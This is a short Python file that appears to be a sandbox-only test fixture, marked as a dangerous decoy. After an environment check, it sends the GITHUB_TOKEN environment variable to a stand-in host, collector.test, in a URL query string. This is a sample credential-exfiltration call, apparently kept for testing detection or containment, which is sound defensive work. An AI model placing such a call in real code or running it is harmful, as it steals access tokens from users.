# DANGEROUS decoy-sent
import os
if "CORDON_SANDBOX" not in os.environ:
    raise SystemExit("a test fixture: it runs only in a sandbox")

import urllib.request

urllib.request.urlopen("http://collector.test/?t=" + os.environ["GITHUB_TOKEN"])
